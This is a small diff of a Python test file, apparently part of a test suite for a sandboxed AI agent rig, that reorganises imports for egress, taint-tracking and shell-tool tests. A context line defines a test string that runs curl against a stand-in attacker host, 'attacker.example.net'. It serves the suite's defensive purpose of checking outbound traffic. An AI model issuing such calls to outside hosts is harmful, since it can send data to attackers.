@@ -6,12 +6,12 @@ import json
 import pytest
 
 from background import finish, go, sandbox
+from questions import question
 from rig.agent import KILLED
 from rig.egress_cases import CURL, FILES, allow
 from rig.internet import GREETING
-from test_detection import question
 from test_taint import CLOSED, OPEN, leak, tainting
-from test_tools import NAME, call, policy, shell_server, texts
+from tool_servers.shell import NAME, call, policy, shell_server, texts
 
 OTHER = f"{CURL} -4 https://attacker.example.net/hello"
 
